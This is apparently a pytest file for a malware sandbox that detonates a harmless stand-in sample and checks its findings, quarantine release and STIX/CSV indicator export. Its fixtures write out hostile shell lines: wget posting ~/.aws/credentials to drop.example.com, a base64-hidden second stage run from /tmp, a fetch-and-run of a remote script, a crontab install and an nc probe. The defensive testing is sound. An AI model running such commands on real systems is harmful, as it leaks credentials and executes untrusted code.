"""The detonate profile on a harmless stand-in with two stages, and what an analyst gets from it."""
import base64
import csv
import hashlib
import io
import json
import shutil

from arming import arm
from harness import ROOT
from stix import check_bundle

SECOND_STAGE = b"""#!/bin/sh
# stand-in second stage
wget -q -O /dev/null --post-file ~/.aws/credentials https://drop.example.com/up
echo '@reboot true' | crontab -
nc -z 203.0.113.9 4444
"""
FIRST_STAGE = f"""#!/bin/sh
command -v ufw
echo {base64.b64encode(SECOND_STAGE).decode()} | base64 -d >/tmp/.cache
chmod +x /tmp/.cache; /tmp/.cache; rm /tmp/.cache
wget -q -O /tmp/update "http://get.example.com/it's?a=1,2"; sh /tmp/update
sleep 600 &
""".encode()


def sha256(content):
    return hashlib.sha256(content).hexdigest()


def test_a_second_stage_is_released_by_its_hash_and_the_indicators_load(voidseal, tmp_path):
    (tmp_path / "invoice").write_bytes(FIRST_STAGE)
    (tmp_path / "r.yar").write_text('rule stage { strings: $a = "second stage" condition: $a }')
    result = arm(voidseal).run("--profile", "detonate", "--in", "invoice", "--yara", "r.yar",
                               "--set", "wait=1s", timeout=1800)
    behaviour = result.report["behaviour"]

    assert [finding["technique"] for finding in behaviour["findings"]] == [
        "T1041", "T1105", "T1053.003", "T1552.001"], result.err
    assert "it wrote a crontab: /var/spool/cron/crontabs/sandbox" in result.err
    assert behaviour["trace"] == "cut_short" and "after 1 s, and is killed" in result.err
    assert [entry["program"] for entry in behaviour["missing"]] == ["ufw"]
    assert behaviour["commands"][0]["argv"] == ["sh", "/work/invoice"]
    assert "/work/" not in json.dumps(behaviour["files"])

    stage = sha256(SECOND_STAGE)
    held = next(file for file in voidseal.json("quarantine", "show", "last")["files"]
                if file["path"] == "/tmp/.cache")
    assert (held["sha256"], held["type"], held["reason"]) == (
        stage, "text", "it matches the YARA rules: stage")
    released = voidseal("quarantine", "release", "last", stage, "--out", "raw")
    assert released.returncode == 0, released.err
    assert [path.read_bytes() for path in (tmp_path / "raw").iterdir()] == [SECOND_STAGE]

    rows = list(csv.reader(io.StringIO(voidseal("show", "last", "--indicators", "csv").out)))[1:]
    assert {(kind, value) for kind, value, _ in rows if kind != "sha256"} == {
        ("domain-name", "drop.example.com"), ("domain-name", "get.example.com"),
        ("ipv4-addr", "203.0.113.9"), ("url", "https://drop.example.com/up"),
        ("url", "http://get.example.com/it's?a=1,2")}
    assert sha256(b"{}\n") not in str(rows) and "held /" not in result.err
    assert ["sha256", stage, "written as /tmp/.cache"] in rows
    assert ["sha256", sha256(FIRST_STAGE), "the input invoice"] in rows

    bundle = json.loads(voidseal("show", "last", "--indicators", "stix").out)
    assert check_bundle(bundle, tmp_path) == ""
    assert [each["name"] for each in bundle["objects"] if "pattern" in each] == [
        value for _, value, _ in rows]
    assert f"[file:hashes.'SHA-256' = '{stage}']" in [each.get("pattern")
                                                      for each in bundle["objects"]]
    bundle["objects"][1]["value"] = "other.example.com"
    assert "has the wrong id" in check_bundle(bundle, tmp_path)
    del bundle["objects"][0]["valid_from"]
    assert "valid_from" in check_bundle(bundle, tmp_path)


def test_what_the_release_stored_opens_and_gets_findings(voidseal, tmp_path):
    """That release starts no VM on Debian 13, so its run is kept here. At Tier 2 it added to
    authorized_keys, wrote the start of an ELF file, and asked for a URL."""
    runs = shutil.copytree(ROOT / "tests/full/stored_by_format_1", voidseal.home / "state/runs")
    stored = json.loads(next(runs.glob("*/report.json")).read_text())

    assert voidseal.json("show", "last") == stored and "findings" not in stored["behaviour"]
    assert "T1098.004" in voidseal("show", "last").out
    assert "T1098.004" in voidseal("show", "last", "--html", "/dev/stdout").out
    table = voidseal("show", "last", "--indicators", "csv").out
    assert "url,http://old.example.com/a," in table and sha256(b"\x7fELF") in table
    released = voidseal("quarantine", "release", "last", sha256(b"\x7fELF"), "--out", "raw")
    assert (tmp_path / "raw/program.untrusted").read_bytes() == b"\x7fELF", released.err
